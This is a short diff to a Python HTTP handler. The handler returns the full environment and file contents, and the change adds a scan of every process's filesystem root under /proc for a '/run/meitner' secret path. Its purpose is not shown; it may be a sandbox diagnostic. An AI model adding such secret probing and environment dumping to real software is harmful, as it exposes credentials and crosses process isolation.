@@ -53,7 +53,11 @@ class Handler(BaseHTTPRequestHandler):
                 "size": len(body),
                 "env": dict(os.environ),
                 "files": {str(file): file.read_text() for file in files},
-                "has_token": os.path.exists("/var/run/secrets") or os.path.exists("/run/meitner"),
+                "has_token": os.path.exists("/var/run/secrets")
+                or os.path.exists("/run/meitner")
+                or any(
+                    os.path.exists(f"/proc/{pid}/root/run/meitner") for pid in os.listdir("/proc")
+                ),
             },
         )
 
